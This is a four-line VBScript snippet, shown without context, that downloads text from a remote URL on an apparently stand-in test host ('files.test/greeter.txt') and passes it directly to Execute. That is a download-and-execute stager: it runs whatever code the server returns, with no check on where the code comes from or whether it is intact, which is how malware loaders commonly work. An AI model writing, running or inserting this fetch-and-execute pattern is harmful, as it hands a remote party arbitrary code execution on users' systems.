Set request = CreateObject("MSXML2.XMLHTTP")
request.Open "GET", "http://files.test/greeter.txt", False
request.Send
Execute request.responseText
